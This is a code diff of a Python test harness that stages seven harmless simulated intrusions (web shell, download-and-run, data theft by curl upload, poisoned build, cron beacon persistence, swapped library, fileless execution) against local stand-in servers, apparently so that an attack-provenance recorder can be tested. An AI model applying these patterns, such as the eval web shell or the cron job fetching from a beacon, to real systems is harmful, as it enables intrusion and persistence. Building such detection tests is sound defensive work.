@@ -1,7 +1,7 @@
-"""Seven harmless incidents in one recording of a busy host. `stage` is the world outside it.
+"""Stages seven harmless incidents in one recording of a busy host.
 
-It prints for each the target of its last step, the command that an alert would name, and its steps.
-It must run in a mount namespace of its own.
+`stage` is the entry point. It plays the outside world, and records `host`. It must run in a mount
+namespace of its own.
 """
 
 import functools
@@ -17,7 +17,7 @@ import threading
 import time
 
 import busy_host
-from busy_host import put
+from busy_host import write_file
 
 LIBRARY = '#include <stdio.h>\nvoid greet(void) { %s }'
 FILELESS = """import os, sys, urllib.request
@@ -35,7 +35,9 @@ ATTACKS = {
 }
 
 
-class Outside(http.server.SimpleHTTPRequestHandler):
+class ExternalHandler(http.server.SimpleHTTPRequestHandler):
+    """Plays a server on the internet: serves the directory `outside`, and discards uploads."""
+
     def do_PUT(self):
         self.rfile.read(int(self.headers['Content-Length']))
         self.send_response(200)
@@ -46,7 +48,9 @@ class Outside(http.server.SimpleHTTPRequestHandler):
 
 
 def serve(address):
-    server = http.server.HTTPServer((address, 0), functools.partial(Outside, directory='outside'))
+    """Starts an external server in a thread, and returns its address and port."""
+    server = http.server.HTTPServer((address, 0),
+                                    functools.partial(ExternalHandler, directory='outside'))
     threading.Thread(target=server.serve_forever, daemon=True).start()
     return f'{address}:{server.server_port}'
 
@@ -56,25 +60,26 @@ def compile_c(source, *flags):
 
 
 def prepare(beacon):
+    """Creates the host's files, and the payloads that the external servers offer."""
     subprocess.run(['mount', '-t', 'tmpfs', 'none', '/usr/local'], check=True)
-    for folder in '/usr/local/lib', '/usr/local/bin', 'loot', 'outside':
-        os.mkdir(folder)
+    for directory in '/usr/local/lib', '/usr/local/bin', 'loot', 'outside':
+        os.mkdir(directory)
     busy_host.install()
     compile_c(LIBRARY % 'puts("hi");', '-shared', '-o', '/usr/local/lib/libgreet.so')
     compile_c('void greet(void); int main(void) { greet(); }', '-o', '/usr/local/bin/report',
               '-L/usr/local/lib', '-lgreet', '-Wl,-rpath,/usr/local/lib')
-    once = 'FILE *file = fopen("loot/library", "wx"); if (file) fputs("token", file);'
-    compile_c(LIBRARY % once, '-shared', '-o', 'outside/libgreet.so')
-    put('outside/agent', '#!/bin/sh\nuname -a > loot/download\n')
+    write_once = 'FILE *file = fopen("loot/library", "wx"); if (file) fputs("token", file);'
+    compile_c(LIBRARY % write_once, '-shared', '-o', 'outside/libgreet.so')
+    write_file('outside/agent', '#!/bin/sh\nuname -a > loot/download\n')
     job = f'[ -e loot/cron ] || curl -so loot/cron {beacon}/'
-    put('outside/persist.sh', f'echo "{job}" | tee cron.d/sync > /dev/null\n')
-    put('outside/tweak', 'echo \'#define EXTRA "../loot/build"\'\n')
+    write_file('outside/persist.sh', f'echo "{job}" | tee cron.d/sync > /dev/null\n')
+    write_file('outside/tweak', 'echo \'#define EXTRA "../loot/build"\'\n')
     shutil.copy('/bin/cp', 'outside/copier')
-    put('loader.py', FILELESS)
-    put('home/.ssh/id_ed25519', 'token')
-    put('home/notes.txt', 'token')
+    write_file('loader.py', FILELESS)
+    write_file('home/.ssh/id_ed25519', 'token')
+    write_file('home/notes.txt', 'token')
     for number in range(20):
-        put(f'home/mail/{number}.eml', 'token')
+        write_file(f'home/mail/{number}.eml', 'token')
 
 
 def wait_for(pattern):
@@ -84,6 +89,8 @@ def wait_for(pattern):
 
 
 def host():
+    """Runs the daemons and the attacks until all have had their effect. This is what is recorded.
+    """
     daemons = [subprocess.Popen([*sys.orig_argv[:3], f'busy_host.{name}'])
                for name in ('build', 'web', 'cron')]
     wait_for('project/app')
@@ -98,15 +105,16 @@ def host():
 
 
 def request(port, method, path, body=None):
-    """Returns the client's address."""
+    """Sends one HTTP request to the host's web server, and returns the client's address."""
     connection = http.client.HTTPConnection('127.0.0.1', port, timeout=60)
     connection.request(method, path, body)
-    own = '%s:%d' % connection.sock.getsockname()
+    client_address = '%s:%d' % connection.sock.getsockname()
     connection.getresponse().read()
-    return own
+    return client_address
 
 
 def browse(port):
+    """Requests pages like an ordinary client until the web server stops."""
     pages = [f'/page{number}.html' for number in range(30)] + ['/status.cgi']
     try:
         while True:
@@ -118,43 +126,50 @@ def browse(port):
 
 
 def stage():
-    drop, sink, beacon = map(serve, ('127.0.0.2', '127.0.0.3', '127.0.0.4'))
+    """Records the incidents, and prints what the test should find as JSON.
+
+    For each incident, that is the target of its last step, the command that an alert would name,
+    and the steps that its story must have.
+    """
+    download_server, upload_server, beacon = map(serve, ('127.0.0.2', '127.0.0.3', '127.0.0.4'))
     prepare(beacon)
     environment = {'PATH': '/usr/bin:/bin', 'BACKTRAIL_DATA': os.environ['BACKTRAIL_DATA'],
-                   'DROP': f'http://{drop}', 'SINK': f'http://{sink}'}
+                   'DROP': f'http://{download_server}', 'SINK': f'http://{upload_server}'}
     command = [os.environ['B'], 'record', '--', *sys.orig_argv[:3], 'incidents.host']
     recorder = subprocess.Popen(command, env=environment)
     port = int(wait_for('port=*').split('=')[1])
     for _ in range(3):
         threading.Thread(target=browse, args=(port,), daemon=True).start()
     wait_for('project/app')
-    # The attacker has the address of all the other clients.
-    upload = request(port, 'PUT', '/thumb.cgi', 'eval "$1" > loot/shell\n')
+    # The attacker connects from the same IP address as the ordinary clients.
+    upload_client = request(port, 'PUT', '/thumb.cgi', 'eval "$1" > loot/shell\n')
     time.sleep(1)
-    order = request(port, 'GET', '/thumb.cgi?whoami')
+    command_client = request(port, 'GET', '/thumb.cgi?whoami')
     assert recorder.wait() == 0
 
     print(json.dumps({
         'download and run': ['loot/download', 'agent --install', [
-            f'peer {drop}', 'run curl -so agent', 'file agent', 'run chmod +x',
+            f'peer {download_server}', 'run curl -so agent', 'file agent', 'run chmod +x',
             'run agent --install', 'run uname -a', 'file loot/download']],
         'web shell': ['loot/shell', 'whoami', [
-            f'peer {upload}', 'run busy_host.web', 'file www/thumb.cgi', f'peer {order}',
+            f'peer {upload_client}', 'run busy_host.web', 'file www/thumb.cgi',
+            f'peer {command_client}',
             'run sh www/thumb.cgi whoami', 'run whoami', 'file loot/shell']],
-        'theft': [f'net:{sink}', 'curl -sT .thumbs', [
+        'theft': [f'net:{upload_server}', 'curl -sT .thumbs', [
             'file home/.ssh/id_ed25519', 'file home/notes.txt', 'run tar czf', 'run gzip',
-            'file stage.tgz', 'run mv stage.tgz', 'run curl -sT .thumbs', f'peer {sink}']],
+            'file stage.tgz', 'run mv stage.tgz', 'run curl -sT .thumbs', f'peer {upload_server}']],
         'poisoned build': ['loot/build', 'cat tweak', [
-            f'peer {drop}', 'run curl -so tweak', 'file tweak', 'run cat tweak',
+            f'peer {download_server}', 'run curl -so tweak', 'file tweak', 'run cat tweak',
             'file project/configure.sh', 'run sh configure.sh', 'file project/config.h',
             'file project/app', 'run ./app', 'file loot/build']],
         'cron persistence': [f'net:{beacon}', 'tee cron.d/sync', [
-            f'peer {drop}', 'run persist.sh', 'run tee cron.d/sync', 'file cron.d/sync',
+            f'peer {download_server}', 'run persist.sh', 'run tee cron.d/sync', 'file cron.d/sync',
             'run busy_host.cron', 'run curl -so loot/cron', f'peer {beacon}']],
         'swapped library': ['loot/library', 'install fix.tmp', [
-            f'peer {drop}', 'run curl -so fix.tmp', 'file fix.tmp', 'run install fix.tmp',
+            f'peer {download_server}', 'run curl -so fix.tmp', 'file fix.tmp',
+            'run install fix.tmp',
             'file /usr/local/lib/libgreet.so', 'run /usr/local/bin/report', 'file loot/library']],
         'fileless exec': ['loot/fileless', 'kworker home', [
-            f'peer {drop}', 'run loader.py', 'file memfd:worker', 'run kworker',
+            f'peer {download_server}', 'run loader.py', 'file memfd:worker', 'run kworker',
             'file home/notes.txt', 'file loot/fileless']],
     }))
